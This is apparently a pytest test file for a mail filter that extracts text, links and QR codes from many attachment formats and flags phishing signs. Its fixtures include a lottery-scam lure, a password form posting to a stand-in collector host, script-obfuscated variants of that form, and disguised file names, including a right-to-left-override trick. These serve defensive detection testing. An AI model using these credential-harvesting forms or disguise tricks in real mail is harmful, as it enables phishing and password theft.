"""The text and links of each format, and the signs that are telling in themselves."""

import base64
import gzip
from pathlib import Path

import pytest
from PIL import Image, ImageOps

from kit import documents as make
from kit.documents import LINK, LURE, message
from kit.mail import HAM_TEXT
from spamd import arrival

SAMPLES = Path(__file__).with_name("samples")
ANY = "application/octet-stream"
HOST = "claim.prizes.example"


def hosts(result):
    return {link.host for link in result.mail.message.links}


LURES = {
    ("notice.htm", ANY): make.page(),
    ("notice", ANY): make.page(),
    ("wide.dat", ANY): make.page().decode().encode("utf-16"),
    ("notice.png", "image/png"): make.svg(),
    ("notice.svgz", ANY): gzip.compress(make.svg()),
    ("notice.pdf", "application/pdf"): make.pdf(),
    ("notice.txt", "text/plain"): make.pdf(),
    ("padded.pdf", ANY): b"\n" * 900 + make.pdf(),
    ("notice.docx", ANY): make.docx(),
    ("notice.xlsx", ANY): make.xlsx(),
    ("notice.pptx", ANY): make.pptx(),
    ("notice.doc", ANY): make.rtf(),
    ("notice.xls", ANY): (SAMPLES / "notice.xls").read_bytes(),
    ("old.doc", ANY): make.doc(),
    ("old.ppt", ANY): make.ppt(),
    ("saved.msg", ANY): make.msg({}),
    ("invite.bin", ANY): make.calendar(),
    ("notice.zip", ANY): make.zipped({"a/notice.docx": make.docx()}),
    ("notice.7z", ANY): (SAMPLES / "page.7z").read_bytes(),
    ("notice.pdf.p7m", ANY): make.signed(make.pdf()),
    ("smime.p7m", "application/pkcs7-mime"): make.signed(message({"a.pdf": make.pdf()})),
    ("winmail.dat", "application/ms-tnef"): make.tnef(rich_text=make.rtf()),
    ("winmail.dat", ANY): make.tnef(html=make.page()),
    ("ATT00001.dat", ANY): make.tnef({"notice.pdf": make.pdf()}),
}


@pytest.mark.parametrize("file", LURES, ids=" ".join)
def test_text_and_links_are_read(scan, file):
    result = scan(message({file: LURES[file]}))
    assert "international lottery. To claim your money" in result.mail.message.text
    assert HOST in hosts(result)
    assert "PARTLY_READ" not in [signal.name for signal in result.decision.signals]


@pytest.mark.parametrize("path", sorted(SAMPLES.glob("*.eml")), ids=lambda path: path.stem)
def test_samples_are_spam(scan, path):
    assert scan(path.read_bytes()).decision.verdict == "spam"


def test_uuencode_in_the_body(scan):
    result = scan(message({}, "Here:\n\n" + make.uuencoded("notice.pdf", make.pdf())))
    assert result.decision.verdict == "spam"
    assert HOST in hosts(result)


def test_text_of_an_html_part_is_not_added_twice(scan):
    assert scan(message({"notice.html": make.page()})).mail.message.text.count("lottery") == 1


def test_chinese_page(scan):
    page = '<html><meta charset="gbk"><p>本公司代开各类发票</p>'.encode("gbk")
    assert "代开各类发票" in scan(message({("通知.htm", ANY): page})).mail.message.text


def test_wrapped_link_on_the_last_page_of_a_long_report(scan):
    wrapped = f"https://eur01.safelinks.protection.outlook.com/?url={LINK}&data=1"
    result = scan(message({"report.pdf": make.pdf(HAM_TEXT * 2000, wrapped)}))
    assert hosts(result) == {HOST}
    assert len(result.mail.arrival.encoded()) < 8000


def transparent_code():
    code = make.qr_picture()
    picture = Image.new("RGBA", code.size)
    picture.putalpha(ImageOps.invert(code))
    return picture


def code_in_a_photo():
    picture = make.photo(3000, 2000)
    picture.paste(make.qr_picture(scale=12), (900, 700))
    return picture


def data_url():
    return "data:image/png;base64," + base64.b64encode(make.saved(make.qr_picture())).decode()


CODES = {
    "code.png": lambda: make.saved(make.qr_picture()),
    "tiny.gif": lambda: make.saved(make.qr_picture(scale=1), "GIF"),
    "transparent.png": lambda: make.saved(transparent_code()),
    "photo.jpg": lambda: make.saved(code_in_a_photo(), "JPEG"),
    "capitals.png": lambda: make.saved(make.qr_picture(LINK.upper())),
    "bare.webp": lambda: make.saved(make.qr_picture(f"{HOST}/go"), "WEBP"),
    "drawn.pdf": lambda: make.pdf("Scan me.", "", make.qr_drawing()),
    "picture.pdf": lambda: make.saved(make.qr_picture(), "PDF"),
    "code.docx": lambda: make.docx("", "", {"word/media/1.png": make.saved(make.qr_picture())}),
    "code.html": lambda: f'<img src="{data_url()}">'.encode(),
}


@pytest.mark.parametrize("name", CODES)
def test_qr_code_with_little_text(signals, name):
    assert HOST in signals(message({name: CODES[name]()}))["QR_CODE_LITTLE_TEXT"]


def test_qr_code_written_into_the_body(scan):
    assert HOST in hosts(scan(f'Content-Type: text/html\n\n<img src="{data_url()}">'.encode()))


def test_qr_code_beside_text_is_just_a_link(scan, signals):
    raw = message({"ticket.png": make.saved(make.qr_picture())}, HAM_TEXT * 4)
    assert HOST in hosts(scan(raw))
    assert "QR_CODE_LITTLE_TEXT" not in signals(raw)


FORM = '<form action="https://collect.example/p"><input name=p TYPE="Pass&#119;ord"></form>'
WRITTEN = "".join(f"%{byte:02x}" for byte in b"<input type=password>")


@pytest.mark.parametrize(
    "files",
    [
        {"login.html": make.page(HAM_TEXT, more=FORM)},
        {("login.shtml", ANY): FORM.encode()},
        {"login.svg": make.svg("", more=f"<foreignObject>{FORM}</foreignObject>")},
        {("login.htm", ANY): b"GIF89a" + FORM.encode()},
        {("login.mht", ANY): b"Content-Type: text/html\n\n" + FORM.encode()},
        {("deep.htm", ANY): b"<div>" * 100_000 + FORM.encode()},
        {"login.zip": make.zipped({"login.htm": FORM})},
        {"a.html": f"<script>document.write(unescape('{WRITTEN}'))</script>".encode()},
        {
            "a.html": b"<script>document.write(atob('%b'))</script>"
            % base64.b64encode(FORM.encode())
        },
    ],
)
def test_password_form_is_enough_to_tag(scan, files):
    decision = scan(message(files, HAM_TEXT)).decision
    assert "ATTACHED_PASSWORD_FORM" in [signal.name for signal in decision.signals]
    assert decision.action != "deliver"


@pytest.mark.parametrize(
    ("name", "files"),
    [
        ("ATTACHED_SCRIPT", {"a.svg": make.svg(more="<script>go()</script>")}),
        ("ATTACHED_SCRIPT", {"a.html": b"<body onload='go()'>"}),
        ("DISGUISED_FILE", {"invoice.pdf": make.page()}),
        ("DISGUISED_FILE", {"invoice.pdf.html": make.page()}),
        ("DISGUISED_FILE", {"photo.jpg": make.zipped({"a.txt": "a"})}),
        ("DISGUISED_FILE", {"invoice\u202efdp.html": make.page()}),
        ("ENCRYPTED_ARCHIVE", {"a.zip": make.zipped({"a.txt": "a"}, encrypted=True)}),
        ("ENCRYPTED_ARCHIVE", {"a.7z": (SAMPLES / "hidden-names.7z").read_bytes()}),
        ("OFFICE_MACROS", {"a.docm": make.docx(more={"word/vbaProject.bin": "x"})}),
        ("PARTLY_READ", {"a.pdf": b"%PDF-1.4 and no more"}),
        ("PARTLY_READ", {"a.docx": make.docx("word " * 900_000)}),
        ("PARTLY_READ", {"a.png": make.saved(Image.new("1", (9000, 9000)))}),
        ("PARTLY_READ", {"a.zip": make.zipped({"a.html": b" " * 40_000_000})}),
    ],
    ids=lambda value: value if isinstance(value, str) else ascii(next(iter(value))),
)
def test_telling_signs(signals, name, files):
    assert name in signals(message(files))


def test_ordinary_files_tell_nothing(signals):
    files = {
        "photo.png": make.saved(make.photo(300, 200), "JPEG"),
        "export.xls": b"<html><table><tr><td>1</table><!-- <input type=password> -->",
        "data.html": b'<script type="application/ld+json">{}</script>',
        "minutes.doc": make.docx(HAM_TEXT, ""),
        "report.pdf.zip": make.zipped({"report.pdf": make.pdf(HAM_TEXT, "")}),
    }
    assert not [detail for detail in signals(message(files, HAM_TEXT)).values() if "file" in detail]


FILLER = HAM_TEXT * 15
FILLERS = {
    "a.pdf": make.pdf(FILLER),
    "a.txt": FILLER.encode(),
    "winmail.dat": make.tnef(text=FILLER),
}


@pytest.mark.parametrize("name", FILLERS)
def test_good_filler_rescues_nothing(scan, name):
    files = {name: FILLERS[name]}
    assert scan(message(files, LURE)).decision.verdict == "spam"


def test_long_document_does_not_condemn_a_letter(scan):
    raw = message({"study.pdf": make.pdf(LURE * 30, "")}, f"{HAM_TEXT}\n{HAM_TEXT}")
    assert scan(raw).decision.action == "deliver"


def test_spam_that_a_colleague_asks_about(scan):
    def asking(files):
        outer = (
            b"From: cy@example.com\nTo: bo@example.com\nContent-Type: multipart/mixed; boundary=b"
        )
        parts = b"--b\n\nIs this a scam?\n--b\nContent-Type: message/rfc822\n\n%b\n--b--\n"
        return scan(outer + b"\n\n" + parts % message(files))

    result = asking({"a.pdf": make.pdf()})
    assert (result.decision.action, hosts(result)) == ("deliver", set())
    assert asking({"a.zip": make.zipped({"a.exe": ""})}).decision.action == "quarantine"


def test_stored_record_gives_the_same_result(scan):
    raw = message({"a.pdf": make.pdf(), "b.zip": make.zipped({"c.exe": "", "d.htm": FORM})})
    first = scan(raw)
    again = scan(raw, arrival=arrival.decoded(first.mail.arrival.encoded()))
    assert again.decision == first.decision
    assert again.mail.message == first.mail.message
